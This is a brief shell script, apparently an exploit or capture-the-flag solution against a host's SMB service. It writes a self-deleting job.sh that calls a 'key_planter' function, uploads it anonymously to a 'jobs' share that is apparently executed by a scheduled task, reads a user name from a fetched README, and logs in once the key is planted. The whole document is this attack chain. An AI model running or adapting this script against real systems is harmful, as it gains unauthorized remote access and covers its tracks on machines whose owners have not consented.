# shellcheck shell=sh
reach 445
echo "$(key_planter); rm \"\$0\"" > job.sh
smbclient -s /dev/null -N -p "$PORT" "//$ADDRESS/jobs" -c 'get README.txt found; put job.sh'
enter_once_planted "$(setting user < found)"
